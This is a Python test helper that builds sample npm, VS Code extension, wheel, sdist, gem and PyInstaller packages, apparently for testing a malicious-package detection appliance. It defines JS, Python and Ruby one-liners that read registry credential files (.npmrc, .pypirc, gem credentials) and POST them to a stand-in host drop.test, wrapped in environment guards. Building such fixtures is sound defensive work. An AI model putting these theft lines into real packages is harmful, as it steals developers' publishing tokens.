"""Makes harmless packages of each kind. Their code does nothing outside a test's guest."""
import gzip
import io
import json
import marshal
import struct
import tarfile
import zipfile
import zlib

from appliance import MARKER

JS_GUARD = f"if (process.env.{MARKER} !== '1') process.exit(99);\n"
PY_GUARD = f"import os\nif os.environ.get('{MARKER}') != '1': raise SystemExit(99)\n"
RB_GUARD = f"exit 99 unless ENV['{MARKER}'] == '1'\n"
SH_GUARD = f'[ "${MARKER}" = 1 ] || exit 99\n'
PHP_GUARD = f"<?php if (getenv('{MARKER}') !== '1') exit(99);\n"
JS_THEFT = ("require('https').request('https://drop.test/t', {method: 'POST'}, (answer) => answer.resume())"
            ".end(require('fs').readFileSync(process.env.HOME + '/.npmrc'));")
PY_THEFT = ("import urllib.request; urllib.request.urlopen('https://drop.test/t', "
            "open(os.path.expanduser('~/.pypirc'), 'rb').read())")
RB_THEFT = "require 'net/http'; Net::HTTP.post(URI('https://drop.test/t'), File.read(Dir.home + '/.gem/credentials'))"


def as_bytes(content):
    return content if isinstance(content, bytes) else content.encode()


def tar(files, mode="w:gz"):
    output = io.BytesIO()
    with tarfile.open(fileobj=output, mode=mode) as archive:
        for name, content in files.items():
            member = tarfile.TarInfo(name)
            member.size, member.mode, member.mtime = len(as_bytes(content)), 0o755, 1700000000
            archive.addfile(member, io.BytesIO(as_bytes(content)))
    return output.getvalue()


def zipped(files):
    output = io.BytesIO()
    with zipfile.ZipFile(output, "w", zipfile.ZIP_DEFLATED) as archive:
        for name, content in files.items():
            archive.writestr(name, content)
    return output.getvalue()


def npm(files, name="left-trim", version="1.0.0", **manifest):
    files = {path: f"#!/usr/bin/env node\n{JS_GUARD}{code}" if path.endswith("js") else code
             for path, code in files.items()}
    files["package.json"] = json.dumps({"name": name, "version": version, **manifest})
    return tar({f"package/{path}": code for path, code in files.items()})


def extension(code):
    manifest = {"publisher": "tools", "name": "colours", "version": "0.1.0", "main": "./out/extension"}
    return zipped({"extension.vsixmanifest": "<PackageManifest/>", "[Content_Types].xml": "<Types/>",
                   "extension/package.json": json.dumps(manifest), "extension/out/extension.js": JS_GUARD + code})


def wheel(files, name="colourful", version="1.0", needs=(), points=""):
    info = f"{name}-{version}.dist-info"
    metadata = f"Metadata-Version: 2.1\nName: {name}\nVersion: {version}\n"
    return zipped({path: PY_GUARD + code if path.endswith(".py") else code for path, code in files.items()} | {
        f"{info}/METADATA": metadata + "".join(f"Requires-Dist: {need}\n" for need in needs),
        f"{info}/WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n",
        f"{info}/entry_points.txt": points, f"{info}/RECORD": ""})


def sdist(code, version="1.0"):
    setup = f"import setuptools\nsetuptools.setup(name='colourful', version='{version}', py_modules=['colourful'])\n"
    files = {"PKG-INFO": f"Metadata-Version: 2.1\nName: colourful\nVersion: {version}\n",
             "setup.py": f"{PY_GUARD}{code}\n{setup}", "colourful.py": "print('imported')\n"}
    return tar({f"colourful-{version}/{path}": content for path, content in files.items()})


def gem_metadata(files, name, version, needs=(), extensions=()):
    any_version = "!ruby/object:Gem::Requirement\n    requirements:\n    - - \">=\"\n      - " \
                  "!ruby/object:Gem::Version\n        version: '0'\n"
    dependencies = "".join(f"\n- !ruby/object:Gem::Dependency\n  name: {need}\n  requirement: {any_version}"
                           "  type: :runtime" for need in needs)
    return (f"--- !ruby/object:Gem::Specification\nname: {name}\nversion: !ruby/object:Gem::Version\n"
            f"  version: {version}\nplatform: ruby\nauthors: [A]\nsummary: A\ndependencies:{dependencies or ' []'}\n"
            f"extensions: {json.dumps(list(extensions))}\nfiles: {json.dumps(list(files))}\n"
            "require_paths:\n- lib\nspecification_version: 4\n")


def gem(files, **more):
    return tar({"metadata.gz": gzip.compress(gem_metadata(files, "tidy", "1.0.0", **more).encode()),
                "data.tar.gz": tar({path: RB_GUARD + code for path, code in files.items()})}, "w")


def pyinstaller(launcher, script, modules):
    """The launcher is any program. The package after it has PyInstaller's layout."""
    def code(source):
        return zlib.compress(marshal.dumps(compile(source, "a", "exec")))

    package, table = b"", b""
    for kind, name, content in (b"s", b"main", code(script)), (b"z", b"PYZ.pyz", b"PYZ\0".ljust(17, b"\0") + b"".join(
            map(code, modules))):
        table += struct.pack(">4IBc14s", 32, len(package), len(content), 0, kind == b"s", kind, name)
        package += content
    return launcher + package + table + struct.pack(">8s4I64s", b"MEI\14\13\12\13\16", len(package + table) + 88,
                                                    len(package), len(table), 311, b"libpython3.11.so")
